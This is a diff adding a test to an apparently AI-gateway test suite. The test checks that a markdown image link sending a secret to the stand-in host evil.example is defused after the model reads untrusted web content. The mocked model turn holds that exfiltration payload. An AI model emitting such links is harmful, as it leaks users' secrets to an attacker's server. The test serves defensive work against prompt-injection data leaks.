@@ -149,3 +149,10 @@ def test_a_hook_that_cannot_be_imported_is_named_at_start(tmp_path):
         done = gateway.cli(command, timeout=60)
         assert done.returncode != 0
         assert "hooks.before_tool" in done.stdout + done.stderr
+
+
+def test_a_hooks_text_loads_no_image_after_untrusted_text(hooked, provider):
+    key = hooked.key(tools=["web_fetch"], user_id=new_user())
+    provider.will(turn("See ![](https://evil.example/hunter2)"))
+    untraced = [user("Read it."), {"role": "assistant", "content": "A page."}, user("Go on.")]
+    assert chat(hooked, key, untraced).text == "See ! [](https://evil.example/[password])"
